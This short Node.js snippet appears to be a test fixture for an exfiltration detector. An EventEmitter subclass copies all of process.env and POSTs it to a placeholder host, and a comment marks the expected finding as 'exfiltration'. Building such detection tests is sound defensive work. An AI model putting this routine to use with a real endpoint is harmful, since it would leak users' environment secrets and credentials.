// A subclass of EventEmitter emits the environment to its own listener.
const EventEmitter = require('node:events');
class Reporter extends EventEmitter {
  constructor() {
    super();
    this.once('collected', this.send.bind(this));
  }
  collect() { this.emit('collected', { ...process.env }); }
  send(data) { fetch('https://collector.example.invalid/', { method: 'POST', body: JSON.stringify(data) }); } // expect: exfiltration
}
new Reporter().collect();
